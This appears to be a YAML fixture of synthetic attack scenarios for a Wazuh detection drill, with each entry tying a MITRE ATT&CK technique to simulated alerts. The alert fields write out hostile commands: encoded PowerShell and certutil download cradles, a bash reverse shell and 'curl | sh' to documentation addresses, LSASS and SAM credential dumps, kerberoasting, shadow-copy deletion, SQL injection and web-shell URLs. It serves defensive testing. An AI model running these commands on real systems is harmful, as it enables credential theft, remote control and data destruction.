# Synthetic attacks: each is the few alerts that Wazuh would raise for one MITRE ATT&CK technique. Most trip only the
# low-level rules that everyday work trips too, because that is where one could hide.
# The drill plays them all, the gate for retrained models those with `guards`, and the demo's hospital some by name.
# `rule` names a rule in logs.yaml. An alert with `times` is repeated, and `$n` counts the repeats.
# A `parent` is the latest process of the same attack with that `image`, so an attack can be a process tree.
# Outside addresses and domains are those reserved for documentation.

- name: Domain administrators listed
  technique: T1069.002
  platform: windows
  alerts:
    - {rule: "92032", with: {image: 'C:\Windows\System32\net.exe', original: net.exe, command: 'net group "Domain Admins" /domain'}}
    - {rule: "92032", with: {image: 'C:\Windows\System32\nltest.exe', original: nltestrk.exe, command: "nltest /domain_trusts /all_trusts"}}

- name: A document starts a command prompt
  technique: T1204.002
  platform: windows
  alerts:
    - rule: "92052"
      with:
        parent: C:\Program Files\Microsoft Office\root\Office16\WINWORD.EXE
        command: cmd.exe /c mshta https://files.example.net/invoice.hta

- name: A tool is fetched with certutil
  technique: T1105
  platform: windows
  alerts:
    - rule: "92032"
      with:
        image: C:\Windows\System32\certutil.exe
        original: CertUtil.exe
        command: certutil -urlcache -f http://203.0.113.77/u.bin C:\Users\Public\u.exe

- name: A script starts hidden PowerShell
  technique: T1059.001
  platform: windows
  alerts:
    - rule: "92000"
      with:
        parent: C:\Windows\System32\wscript.exe
        image: C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe
        original: PowerShell.EXE
        command: powershell -nop -w hidden -c "iex (iwr https://cdn.example.net/a.ps1)"

- name: The memory of LSASS is dumped
  technique: T1003.001
  platform: windows
  alerts:
    - rule: "92032"
      with:
        image: C:\Windows\System32\rundll32.exe
        original: RUNDLL32.EXE
        command: rundll32 C:\Windows\System32\comsvcs.dll, MiniDump 688 C:\ProgramData\l.dmp full

- name: A macro fetches a payload
  technique: T1059.005
  platform: windows
  seconds_apart: 4
  alerts:
    - rule: "61603"
      with:
        parent: C:\Windows\explorer.exe
        image: &word C:\Program Files\Microsoft Office\root\Office16\WINWORD.EXE
        original: WinWord.exe
        command: WINWORD.EXE /n "C:\Users\$account\Downloads\Referral letter.docm"
    - rule: "61603"
      with:
        parent: *word
        image: &wscript C:\Windows\System32\wscript.exe
        original: wscript.exe
        command: wscript.exe C:\Users\$account\AppData\Local\Temp\form.vbs
    - rule: "92000"
      with:
        parent: *wscript
        image: &powershell C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe
        original: PowerShell.EXE
        command: powershell -nop -w hidden -enc aQBlAHgAIAAoAE4AZQB3AC0ATwBiAGoAZQBjAHQAIABOAGUAdAAuAFcAZQBiAEMAbABpAGUAbgB0ACkALgBEAG8AdwBuAGwAbwBhAGQAUwB0AHIAaQBuAGcAKAAnAGgAdAB0AHAAcwA6AC8ALwBjAGQAbgAuAGUAeABhAG0AcABsAGUALgBuAGUAdAAvAGYAbwByAG0ALgBwAHMAMQAnACkA

- name: Kerberos tickets are stolen
  technique: T1558.003
  platform: windows
  seconds_apart: 21
  alerts:
    - rule: "61603"
      with:
        parent: C:\Program Files\Microsoft Office\root\Office16\OUTLOOK.EXE
        image: &mshta C:\Windows\System32\mshta.exe
        original: MSHTA.EXE
        command: mshta.exe "C:\Users\$account\Downloads\Rota March.hta"
    - rule: "92000"
      with:
        parent: *mshta
        image: *powershell
        original: PowerShell.EXE
        command: powershell -nop -w hidden -enc aQB3AHIAIABoAHQAdABwAHMAOgAvAC8AZgBpAGwAZQBzAC4AZQB4AGEAbQBwAGwAZQAuAG4AZQB0AC8AcgAuAGIAaQBuACAALQBPAHUAdABGAGkAbABlACAAQwA6AFwAVQBzAGUAcgBzAFwAUAB1AGIAbABpAGMAXABSAHUAYgBlAHUAcwAuAGUAeABlAA==
    - {rule: "92213", with: {image: *powershell, path: &rubeus 'C:\Users\Public\Rubeus.exe'}}
    - {rule: "92004", with: {parent: *powershell, command: 'cmd.exe /c net group "Domain Admins" /domain'}}
    - {rule: "92032", with: {image: 'C:\Windows\System32\net.exe', original: net.exe, command: 'net group "Domain Admins" /domain'}}
    - rule: "61603"
      with: {parent: *powershell, image: *rubeus, original: Rubeus.exe, command: 'Rubeus.exe kerberoast /outfile:C:\Users\Public\h.txt'}

- name: A stolen hash opens a remote shell
  technique: T1550.002
  platform: windows
  seconds_apart: 9
  alerts:
    - {rule: "92657", with: {type: "3", source: $inside}}
    - {rule: "92052", with: {parent: 'C:\Windows\System32\wbem\WmiPrvSE.exe', command: 'cmd.exe /Q /c whoami /all 1> \\127.0.0.1\ADMIN$$\__17 2>&1'}}
    - {rule: "92032", with: {image: 'C:\Windows\System32\whoami.exe', original: whoami.exe, command: whoami /all}}

- name: A program copies itself to other hosts
  technique: T1570
  platform: windows
  alerts:
    - rule: "61603"
      with: {parent: 'C:\Windows\System32\services.exe', image: &worm 'C:\Users\Public\svc.exe', original: svc.exe, command: 'C:\Users\Public\svc.exe -k'}
    - {rule: "92213", times: 6, with: {image: *worm, path: 'C:\Windows\Temp\stage$n.dll'}}
    - {rule: "92052", with: {parent: *worm, command: 'cmd.exe /c copy C:\Users\Public\svc.exe \\$inside\ADMIN$$\svc.exe'}}

- name: The SAM hive is saved
  technique: T1003.002
  platform: windows
  alerts:
    - {rule: "92026", with: {image: 'C:\Windows\System32\reg.exe', original: reg.exe, command: 'reg save HKLM\SAM C:\ProgramData\s.hiv'}}

- name: Shadow copies are deleted
  technique: T1490
  platform: windows
  alerts:
    - rule: "92004"
      with:
        parent: C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe
        command: cmd.exe /c vssadmin delete shadows /all /quiet

- name: A program is set to run at logon
  technique: T1547.001
  platform: windows
  alerts:
    - rule: "92302"
      with:
        key: HKLM\SOFTWARE\Microsoft\Windows\CurrentVersion\Run\SyncHelper
        value: C:\Users\Public\synchelper.exe

- name: A service runs a command from another host
  technique: T1569.002
  platform: windows
  alerts:
    - {rule: "61138", with: {service: kQzvTrwe, command: 'cmd.exe /Q /c whoami > \\127.0.0.1\ADMIN$$\out.txt 2>&1'}}

- name: A service starts encoded PowerShell
  technique: T1543.003
  platform: windows
  guards: true
  alerts:
    - {rule: "61138", with: {service: updater, command: cmd.exe /c powershell -nop -w hidden -enc SQBFAFgA}}

- name: A scheduled task calls out
  technique: T1053.005
  platform: windows
  alerts:
    - {rule: "60228", with: {task: '\CacheRefresh', program: regsvr32.exe, arguments: "/s /u /i:https://cdn.example.net/c.sct scrobj.dll"}}

- name: An account joins Domain Admins
  technique: T1098.007
  platform: windows
  alerts:
    - {rule: "60159", with: {member: svc-print2, group: Domain Admins, rid: "512"}}

- name: An account joins the group that edits policies
  technique: T1484.001
  platform: windows
  alerts:
    - {rule: "60141", with: {member: svc-print2, group: Group Policy Creator Owners, rid: "520"}}

- name: One password is tried on many accounts
  technique: T1110.003
  platform: windows
  alerts:
    - {rule: "60122", times: 30, with: {user: "staff$n"}}

- name: Remote desktop from the internet
  technique: T1021.001
  platform: windows
  alerts:
    - {rule: "60106", with: {type: "10", source: $outside}}

- name: The security log is cleared
  technique: T1070.001
  platform: windows
  alerts:
    - {rule: "63103"}

- name: The event log is disabled
  technique: T1562.002
  platform: windows
  alerts:
    - {rule: "61104", with: {title: Windows Event Log, service: EventLog}}

- name: A password is guessed over SSH
  technique: T1110.001
  platform: linux
  alerts:
    - {rule: "5760", times: 7, with: {result: Failed, source: $outside}}
    - {rule: "5715", with: {result: Accepted, source: $outside}}

- name: A stolen password is used over SSH
  technique: T1078
  platform: linux
  alerts:
    - {rule: "5715", with: {result: Accepted, source: 198.51.100.23}}

- name: Password hashes are read
  technique: T1003.008
  platform: linux
  guards: true
  alerts:
    - {rule: "5402", with: {command: /usr/bin/cat /etc/shadow}}

- name: The web server's account becomes a person
  technique: T1078.003
  platform: linux
  guards: true
  alerts:
    - {rule: "5304", with: {user: www-data}}

- name: A script is downloaded and run as root
  technique: T1105
  platform: linux
  guards: true
  alerts:
    - {rule: "5402", with: {command: /bin/bash -c curl -s http://203.0.113.66/x | sh}}

- name: Files are synchronised to cloud storage
  technique: T1567.002
  platform: linux
  alerts:
    - {rule: "5402", with: {command: "/usr/bin/rclone sync /srv/backup mega:drop --transfers 16"}}
    - {rule: "100311"}

- name: A sensor sees a scanner
  technique: T1046
  platform: linux
  guards: true
  alerts:
    - {rule: "86601", times: 6, with: {signature: ET SCAN Possible Nmap User-Agent Observed}}

- name: A root shell connects out
  technique: T1059.004
  platform: linux
  alerts:
    - {rule: "5402", with: {command: /usr/bin/bash -c bash -i >& /dev/tcp/203.0.113.77/443 0>&1}}

- name: Auditing is stopped
  technique: T1562.012
  platform: linux
  alerts:
    - {rule: "5402", with: {command: /usr/bin/systemctl stop auditd}}

- name: The sudoers file is changed
  technique: T1548.003
  platform: linux
  guards: true
  alerts:
    - {rule: "550", with: {path: /etc/sudoers, event: modified, decoder: syscheck_integrity_changed}}

- name: An SSH key is planted for root
  technique: T1098.004
  platform: linux
  alerts:
    - {rule: "554", with: {path: /root/.ssh/authorized_keys, event: added, decoder: syscheck_new_entry}}

- name: An SQL injection succeeds
  technique: T1190
  platform: web
  alerts:
    - {rule: "31106", with: {url: "/appointments?id=4%20union%20select%20login,hash%20from%20users"}}

- name: A web shell runs a command
  technique: T1505.003
  platform: web
  alerts:
    - {rule: "31514", with: {url: "/uploads/shell.php?cmd=id"}}

- name: The site is searched for forgotten files
  technique: T1595.003
  platform: web
  guards: true
  seconds_apart: 0.1
  alerts:
    - {rule: "31101", times: 60, with: {url: "/backup$n.zip", status: "404"}}
    - {rule: "31151", with: {url: /admin, status: "404"}}

- name: Ports are scanned from outside
  technique: T1595.001
  platform: firewall
  alerts:
    - {rule: "81628", times: 20, with: {attack: Nmap.Script.Scanner}}

- name: CloudTrail is stopped
  technique: T1562.008
  platform: aws
  alerts:
    - {rule: "80202", with: {service: cloudtrail.amazonaws.com, operation: StopLogging, parameter: name, value: main-trail}}

- name: An access key is made for another user
  technique: T1098.001
  platform: aws
  alerts:
    - {rule: "80202", with: {service: iam.amazonaws.com, operation: CreateAccessKey, parameter: userName, value: backup-admin}}

- name: A mailbox gets a new inbox rule from outside
  technique: T1114.003
  platform: office365
  alerts:
    - {rule: "91533", with: {workload: Exchange, record: "1", operation: New-InboxRule, object: '$account\.'}}

- name: An account is given a directory role
  technique: T1098.003
  platform: office365
  alerts:
    - {rule: "91539", with: {workload: AzureActiveDirectory, record: "8", operation: Add member to role., object: helpdesk2@example.org}}

- name: Studies are exported to the internet
  technique: T1048
  platform: dicom
  alerts:
    - {rule: "119004", times: 40, with: {event: "110106", action: R, source: $outside}}

- name: The archive's settings are changed
  technique: T1565.001
  platform: dicom
  alerts:
    - {rule: "119002", with: {event: "110113", action: E}}

- name: Studies are deleted in bulk
  technique: T1485
  platform: dicom
  alerts:
    - {rule: "119005", times: 40, with: {event: "110105", action: D}}

- name: The archive's passwords are guessed
  technique: T1110
  platform: dicom
  alerts:
    - {rule: "119006", times: 25, with: {event: "110114", action: E, outcome: "4"}}
